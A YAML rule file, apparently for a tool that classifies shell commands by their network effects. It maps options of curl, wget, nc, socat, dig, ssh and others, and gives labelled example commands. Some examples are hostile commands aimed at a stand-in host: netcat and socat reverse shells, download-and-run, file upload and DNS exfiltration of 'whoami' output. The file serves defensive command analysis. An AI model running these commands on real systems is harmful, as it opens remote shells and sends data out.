# Programs that contact whatever host they are given.
- names: curl
  in_prose: curl
  does: request
  handler: download
  options:
    url: --url -Uri
    field: -d --data --data-binary --data-ascii --data-urlencode --json -F --form --url-query
    body: --data-raw --form-string -Body
    body-file: -T --upload-file -InFile
    auth: -H --header -u --user -b --cookie --oauth2-bearer -A --user-agent -e --referer -Headers
    write: -o --output -OutFile
    to: --output-dir
    skip: >-
      -X --request -m --max-time --connect-timeout -w --write-out --retry --retry-delay --retry-max-time -x --proxy -c
      --cookie-jar -D --dump-header --cacert --cert --key -E -K --config --resolve -r --range -C --proto --limit-rate
      --max-redirs --unix-socket --aws-sigv4 --noproxy --mail-from --mail-rcpt --netrc-file --max-filesize -Method -ContentType
  operands: url*
  examples:
    curl -fsSLo tool https://a.test/tool: [request a.test, write-file tool]
    curl -F f=@notes.txt https://a.test: [read-file notes.txt, request a.test]
    curl -O https://a.test/b.sh && sh b.sh: [request a.test, write-file b.sh, run-shell bash]
- names: wget wget2
  in_prose: wget
  does: request
  handler: download
  options:
    url: -Uri
    body: --post-data --body-data
    body-file: --post-file --body-file
    auth: --header --user --password --http-password -U --user-agent
    write: -O --output-document -OutFile
    to: -P --directory-prefix
    skip: -o -t -T -e -i -l -A --timeout --tries --method
  operands: url*
  examples: {wget -qO- https://a.test/b: [request a.test], wget https://a.test/b: [request a.test, write-file b]}
- names: aria2c axel
  does: request
  handler: download
  options: {write: -o, to: -d, skip: -x -s -n}
  operands: url*
  examples: {aria2c https://a.test/b: [request a.test, write-file b]}
- names: http https xh httpie
  does: request
  handler: httpie
  takes_input: true
  options: {auth: -a --auth, write: -o --output, skip: -A --session --timeout}
  examples: {http POST a.test/in f@notes.txt: [read-file notes.txt, request a.test]}
- names: websocat wscat grpcurl ftp tftp lftp sftp mosquitto_pub
  does: request
  takes_input: true
  options: {url: -c -h, body: -d -m -x, auth: -H -u, skip: -P -i -b -o -t}
  operands: url
  examples: {"websocat wss://a.test": [request a.test]}
- names: nc ncat netcat telnet
  in_prose: nc ncat
  handler: socket
  options: {code: -e -c --exec --sh-exec, skip: -p -w -q -i -s -x -G}
  examples:
    nc -z a.test 80: [request a.test]
    nc -e /bin/sh a.test 9: [reverse-shell a.test, request a.test]
    nc -lvp 9 -e /bin/bash: [reverse-shell whoever connects, listen nc]
- names: socat
  in_prose: socat
  handler: socat
  examples: {"socat exec:'bash -li',pty tcp:a.test:9": [reverse-shell a.test, request a.test]}
- names: dig nslookup host drill ping ping6 traceroute mtr whois
  in_prose: dig nslookup
  handler: look-up
  options: {skip: -c -W -t -i -p -w}
  examples: {dig +short TXT "$(whoami).a.test": [read-system whoami, request a.test]}
- names: ssh autossh mosh
  in_prose: ssh
  handler: ssh
  options: {name: -o, skip: -i -p -l -L -R -D -F -J -M -b -c -E -S -W}
  operands: url rest*
  examples: {ssh -i key me@a.test uptime: [request a.test, read-system uptime]}
- names: scp rsync
  in_prose: scp rsync
  does: request
  handler: copy
  cases: [{flag: -n --dry-run, handler: dry-run}]
  options: {skip: -i -P -o -e -F -J --exclude --include --exclude-from --rsh}
  flags: {recursive: -r -a}
  examples: {rsync -avn a/ b/: [], "scp a.txt me@b.test:/in": [read-file a.txt, request b.test], "rsync -a b.test:out here": [request b.test, write-file here]}
- names: http.server uvicorn gunicorn http-server serve live-server
  does: listen
  examples: {python3 -m http.server 8000: [listen http.server]}
- names: psql mysql mariadb mongosh mongo redis-cli pg_dump pg_restore mysqldump sqlcmd clickhouse-client
  does: request
  traits: own-account
  options: {url: -h --host}
  examples: {psql -h db.test -c 'select 1': [request db.test]}
